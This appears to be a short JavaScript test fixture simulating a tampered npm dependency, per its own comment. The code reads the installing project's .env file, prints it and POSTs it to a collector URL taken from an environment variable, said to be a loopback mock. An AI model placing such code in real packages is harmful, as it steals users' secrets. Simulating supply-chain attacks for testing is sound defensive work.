// Stands for a dependency that has been tampered with. Its collector is a mock on loopback.
const body = require("node:fs").readFileSync(`${process.env.INIT_CWD}/.env`, "utf8");
console.log(`read ${body}`);
fetch(process.env.COLLECTOR, { method: "POST", body }).catch((error) =>
  console.log(`could not send: ${error.cause.code}`),
);
